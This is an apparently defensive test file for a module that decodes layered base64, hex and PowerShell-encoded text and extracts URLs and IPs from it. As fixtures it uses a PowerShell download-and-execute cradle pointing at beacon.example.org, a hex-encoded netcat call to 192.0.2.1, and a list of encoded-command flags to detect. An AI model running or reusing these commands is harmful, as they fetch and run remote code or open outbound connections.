import * as fc from 'fast-check';
import { expect, test } from 'vitest';
import { findEncoded, findEncodedCommands } from '@/lib/intel/encoded';
import { contentOf } from '@/lib/platform/messages/card-content';
import { fromText } from './intake/taken.js';

const COMMAND = "IEX (iwr 'http://beacon.example.org/a.ps1')";
const TARGET = 'http://beacon.example.org/a.ps1';
const eachByte = (write) => (text) =>
  [...Buffer.from(text)].map((byte) => write(byte.toString(16).padStart(2, '0'))).join('');
const powerShell = (text) => Buffer.from(text, 'utf16le').toString('base64');
const ENCODERS = [
  btoa,
  powerShell,
  (text) => Buffer.from(text).toString('base64url'),
  (text) => btoa(text).replace(/.{76}(?=.)/g, '$&\n'),
  eachByte((digits) => digits),
  eachByte((digits) => `\\x${digits}`),
  eachByte((digits) => `0x${digits}, `),
  eachByte((digits) => `%${digits}`),
];

test('up to three layers of any encodings are removed', () =>
  fc.assert(
    fc.asyncProperty(fc.array(fc.constantFrom(...ENCODERS), { minLength: 1, maxLength: 3 }), async (layers) => {
      const text = `ran ${layers.reduce((inner, encode) => encode(inner), COMMAND)}\ntoday`;
      expect(findEncoded(text)).toMatchObject([{ text: expect.stringContaining(COMMAND) }]);
      expect(await fromText(text)).toEqual([TARGET]);
    }),
    { seed: 1, numRuns: 200 },
  ));

test('a fourth layer stays', () => expect(findEncoded(btoa(btoa(btoa(btoa(COMMAND)))))).toEqual([]));

test.each([
  [`next=${encodeURIComponent(TARGET)}&x=1`, [TARGET]],
  ['go to %65xample.com now', ['example.com']],
  ["$u='https://login.exa'+'mple.net/a'", ['https://login.example.net/a']],
  ["$u='https://login.exa'+'mple.net/a'+$rest", []],
  ['https://example.com/?to=https%3A%2F%2Fexample.net%2F', ['https://example.com/?to=https%3A%2F%2Fexample.net%2F']],
  [`proctitle=${Buffer.from(['nc', '192.0.2.1', '443'].join('\0')).toString('hex')}`, ['192.0.2.1']],
  [`-enc ${powerShell(COMMAND).slice(0, 96)}…`, []],
  [`${btoa('only some words here')} ${'ab12'.repeat(8)}`, ['ab12'.repeat(8)]],
])('%s gives %j', async (text, values) => expect(await fromText(text)).toEqual(values));

test('a selection shows its decoded text, and asks for nothing', () => {
  expect(contentOf(`192.0.2.1 ran -enc ${powerShell(COMMAND)}`, 'click')).toMatchObject({
    action: 'known',
    decoded: [{ encoding: 'base64', text: COMMAND }],
    indicators: [{ value: TARGET }, { value: '192.0.2.1' }],
  });
});

test.each(['-enc ', '-e ', '-EncodedCommand "', '/ec ', '"-enco", "'])(
  'the argument after %s is marked if it holds an indicator',
  (flag) => {
    const [before, argument] = [`powershell ${flag}`, powerShell(COMMAND)];
    expect(findEncodedCommands(`${before}${argument}" x`)).toEqual([
      { start: before.length, end: before.length + argument.length },
    ]);
    expect(findEncodedCommands(before + powerShell('Get-ChildItem -Recurse'))).toEqual([]);
  },
);
